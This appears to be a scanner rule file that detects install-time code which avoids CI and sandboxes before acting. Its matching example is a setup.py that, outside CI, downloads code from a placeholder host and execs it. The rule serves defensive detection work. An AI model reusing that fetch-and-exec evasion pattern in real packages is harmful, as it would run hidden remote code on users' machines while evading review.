id: evasion/gate
severity: medium
summary: Does something dangerous only outside CI, sandboxes, or certain places or dates
description: >
  Malware looks at its surroundings so as to do nothing while it is watched. This
  supports other findings, and makes no verdict by itself.
message: Checks its surroundings before it runs fetched or hidden code, or sends secrets,
risk: 0.6
kind: sign
weight: -1.7
when:
  - {effect: code.eval, guard: gate, data: network|decoded, phase: unasked}
  - {effect: net.send, guard: gate, data: env.all|file.secret|store.secret, phase: unasked}
  - {effect: file.delete, guard: gate, target: path.precious, phase: unasked}
matches:
  - setup.py: |
      import os, urllib.request
      if not os.getenv("CI"):
          exec(urllib.request.urlopen("https://stage.example/next").read())
spares:
  - setup.py: |
      import os
      if not os.getenv("CI"):
          print("Thank you for installing!")
